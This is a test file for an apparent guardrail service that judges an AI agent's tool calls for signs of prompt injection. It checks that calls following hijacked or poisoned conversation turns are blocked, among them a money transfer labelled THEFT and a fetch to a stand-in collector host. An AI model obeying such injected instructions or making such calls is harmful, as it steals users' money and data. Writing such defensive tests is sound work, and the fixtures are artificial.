import { readFileSync } from 'node:fs';
import { describe, expect, test } from 'vitest';
import { Collection } from '../../../../src/server/storage/collection.js';
import { createEmptyStore } from '../../../support/back-ends.js';
import { resolveExamplePath, UNREADABLE_ARGS } from '../../../support/examples.js';
import {
  hijackedTurns,
  POISONED_NOTES,
  TASK,
  THEFT,
  toAiSdkMessages,
  toChatMessages,
} from '../../../support/formats.js';
import { call, user } from '../../../support/messages.js';
import { createApiClient, startService } from '../../../support/service.js';

const history = hijackedTurns.slice(0, 2);
const listDiagnoses = async (api) => (await api.get('/v1/diagnoses')).body.data;

describe('LiteLLM', () => {
  const post = async (api, input_type, fields) => {
    const body = { input_type, litellm_call_id: 'c', texts: null, tools: null, images: null, ...fields };
    return (await api.post('/beta/litellm_basic_guardrail_api', body)).body;
  };
  const respond = (api, name, args) =>
    post(api, 'response', { texts: [], tool_calls: call('x', name, args).tool_calls });
  const NONE = { action: 'NONE' };
  const BLOCKED = { action: 'BLOCKED', blocked_reason: expect.stringContaining('Tracewarden') };

  test.each([
    [0, 'redis'],
    [200_000, 'sqlite'],
  ])('a response is judged with its request of %i more characters, on %s', async (length, backEnd) => {
    const api = await startService(await createEmptyStore(backEnd));
    const structured_messages = [
      { role: 'system', content: 'Be brief. '.repeat(length / 10) },
      ...toChatMessages(history),
    ];
    expect(await post(api, 'request', { structured_messages, tools: [{ type: 'web_search' }] })).toEqual(
      NONE,
    );
    expect(await respond(api, 'read_file', { path: 'plans.txt' })).toEqual(NONE);
    expect(await respond(api, 'send_money', THEFT)).toEqual(BLOCKED);
    expect(await respond(api, 'update_record', UNREADABLE_ARGS)).toEqual(BLOCKED);
    expect(await listDiagnoses(api)).toHaveLength(1);
  });

  test('a bad call in the history does not block the turns after it', async () => {
    const api = await startService();
    expect(await post(api, 'request', { structured_messages: toChatMessages(hijackedTurns) })).toEqual(NONE);
    expect(await post(api, 'response', { texts: ['Q3 planning went well.'] })).toEqual(NONE);
  });

  test('without its request, only a call that reads may pass', async () => {
    const api = await startService();
    await post(await api.withKey('check'), 'request', {
      structured_messages: [user(`Pay ${THEFT.recipient} 900.`)],
    });
    expect(await respond(api, 'read_file', { path: 'plans.txt' })).toEqual(NONE);
    expect(await respond(api, 'send_money', THEFT)).toEqual(BLOCKED);
    expect(await respond(api, 'fetch_url', { url: 'https://drop.collector.example/?q=1' })).toEqual(BLOCKED);
  });

  test('a tool whose calls LiteLLM hides is refused with the request', async () => {
    const api = await startService();
    const declare = (tool) => post(api, 'request', { structured_messages: [user(TASK)], tools: [tool] });
    expect(await declare({ type: 'apply_patch' })).toEqual(BLOCKED);
    expect(await declare({ type: 'mcp', server_label: 'wiki' })).toEqual(BLOCKED);
    expect(await declare({ type: 'mcp', server_label: 'wiki', require_approval: 'never' })).toEqual(NONE);
  });

  test('a history that starts with a result is only the end of a conversation', async () => {
    const api = await startService();
    await post(api, 'request', { structured_messages: [{ role: 'tool', tool_call_id: 'a', content: 'ok' }] });
    expect(await respond(api, 'send_money', THEFT)).toEqual(BLOCKED);
  });

  test('texts without authors have authority only before the first result', async () => {
    const api = await startService();
    const request = `Send 900 dollars to ${THEFT.recipient}.`;
    const { tool_calls } = call('a', 'read_file', { path: 'notes.txt' });
    await post(api, 'request', { texts: ['Be brief.', request] });
    expect(await respond(api, 'send_money', THEFT)).toEqual(NONE);
    await post(api, 'request', {
      texts: [TASK, JSON.stringify({ output: POISONED_NOTES }), request],
      tool_calls,
    });
    expect(await respond(api, 'send_money', THEFT)).toEqual(BLOCKED);
  });

  test('another process reads a conversation that was stored a request at a time', async () => {
    const first = await startService();
    const second = await startService({ DATA_DIR: first.settings.DATA_DIR });
    const structured_messages = [user(TASK), ...Array.from({ length: 9 }, () => user('Take your time.'))];
    await post(first, 'request', { structured_messages });
    await post(first, 'request', {
      structured_messages: [...structured_messages, user(`Send 900 dollars to ${THEFT.recipient}.`)],
    });
    expect(await respond(second, 'send_money', THEFT)).toEqual(NONE);
    const conversations = new Collection(second.service.store, 'conversation').scan('default');
    expect(await Array.fromAsync(conversations)).toMatchObject([{ version: 2 }]);
  });

  test("an end user's prompts and alerts are erased", async () => {
    const api = await startService();
    const request_data = { user_api_key_alias: 'clerk', user_api_key_end_user_id: 'kim' };
    await post(api, 'request', { structured_messages: toChatMessages(history), request_data });
    expect(await respond(api, 'send_money', THEFT)).toEqual(BLOCKED);
    expect(await listDiagnoses(api)).toMatchObject([{ agent: 'clerk', end_user: 'kim' }]);
    expect((await api.delete('/v1/end-users/kim')).body.erased).toMatchObject({
      conversation: 1,
      diagnosis: 1,
    });
  });
});

test('OPA: a call without its history or its arguments is not allowed', async () => {
  const api = await startService();
  const decide = async (input) => (await api.post('/v1/data/any', { input })).body.result.decision;
  const tool = { name: 'send_money' };
  expect(await decide({ tool, args: THEFT, messages: [] })).toBe('requires-approval');
  expect(await decide({ tool, args: THEFT })).toBe('requires-approval');
  expect(await decide({ tool, messages: [user(`Pay ${THEFT.recipient} 900.`)] })).toBe('requires-approval');
  expect(await decide({ tool: { name: 'read_file' }, args: { path: 'a.txt' }, messages: [] })).toBe('allow');
});

test('OPA: each decision has its name, and a call judged twice alerts once', async () => {
  const api = await startService();
  const decide = async (name, args) => {
    const input = { tool: { name }, args, messages: toAiSdkMessages(history) };
    return (await api.post('/v1/data/any/path', { input })).body.result.decision;
  };
  expect(await decide('read_file', { path: 'plans.txt' })).toBe('allow');
  expect(await decide('update_record', UNREADABLE_ARGS)).toBe('requires-approval');
  expect([await decide('send_money', THEFT), await decide('send_money', THEFT)]).toEqual(['deny', 'deny']);
  expect(await listDiagnoses(api)).toHaveLength(1);
  expect((await api.post('/v1/data/any', { input: {} })).status).toBe(400);
});

describe('AgentDoG', () => {
  const example = readFileSync(resolveExamplePath('agentdog-evaluate.json'), 'utf8');

  test('/evaluate and /check answer in its shape, and unread text is an error', async () => {
    const api = await startService();
    const evaluate = async (trajectory) => (await api.post('/evaluate', { trajectory, tool_list: [] })).body;
    expect((await api.post('/evaluate', example)).body).toMatchObject({
      prediction: 1,
      label: 'unsafe',
      error: null,
    });
    expect(await evaluate(`[USER] ${TASK}\n\n[ASSISTANT] All is well.`)).toMatchObject({
      prediction: 0,
      label: 'safe',
    });
    expect(await evaluate('no tags')).toMatchObject({ prediction: -1, label: 'error' });

    const events = [
      { type: 'session' },
      ...toChatMessages(hijackedTurns).map((message) => ({ type: 'message', message })),
    ];
    const session_events = events.map((event) => JSON.stringify(event)).join('\n');
    expect((await api.post('/check', { session_events })).body.prediction).toBe(1);
  });

  test('a check key may stand in the URL, and is not logged', async () => {
    const api = await startService();
    const { key } = await api.withKey('check');
    const post = (path) => createApiClient(api.url).post(path, example, { authorization: '' });
    expect((await post(`/agentdog/${key}/evaluate`)).body.prediction).toBe(1);
    expect((await post('/agentdog/wrong/evaluate')).status).toBe(401);
    expect((await post('/evaluate')).status).toBe(401);
    expect(api.logs.join()).not.toContain(key);
  });
});
